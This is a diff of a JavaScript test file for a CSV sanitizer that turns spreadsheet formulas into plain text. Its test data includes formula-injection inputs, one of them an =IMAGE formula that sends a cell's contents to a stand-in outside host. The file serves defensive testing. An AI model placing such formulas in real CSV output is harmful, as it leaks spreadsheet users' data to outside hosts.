@@ -26,12 +26,17 @@ test.each([
   ['x,"=IMAGE(""http://e/""&A1)"\r\n -1+1,@a', `x,"'=IMAGE(""http://e/""&A1)"\n' -1+1,'@a`, 3],
   ["\ufeff=A1", "'=A1", 1],
   ["a;=B1\tb", "a;'=B1\tb", 1],
-])("formulas in CSV become text, case %#", (given, text, formulas) =>
-  expect(safeCsv(given)).toEqual({ text, formulas }),
+])("formulas in CSV become text, case %#", async (given, text, formulas) =>
+  expect(await safeCsv(given)).toEqual({ text, formulas }),
 );
 
-test("an unclosed quote is an error, since it could hide a formula", () => {
-  expect(() => safeCsv('"a\n=B1')).toThrow(/never closed/);
+test("a very wide row keeps its cells", async () => {
+  const row = (start) => Array.from({ length: 1001 }, (_, n) => (n % 2 === 0 ? "" : `"${start}${n},"`)).join();
+  expect(await safeCsv(`${row("=")}\n\nend\n`)).toEqual({ text: `${row("'=")}\n\nend\n`, formulas: 500 });
+});
+
+test("an unclosed quote is an error, since it could hide a formula", async () => {
+  await expect(safeCsv('"a\n=B1')).rejects.toThrow(/never closed/);
 });
 
 test.each([
@@ -40,6 +45,6 @@ test.each([
   ["a,1", 'a,"-""&B1"', true],
   ["a,'=B1", "a,=B1", true],
   ['"a,=B1"', "a,=B1", true],
-])("changing %s to %j may add a formula: %s", (before, after, may) =>
-  expect(mayAddFormula({ before, after })).toBe(may),
+])("changing %s to %j may add a formula: %s", async (before, after, may) =>
+  expect(await mayAddFormula({ before, after })).toBe(may),
 );
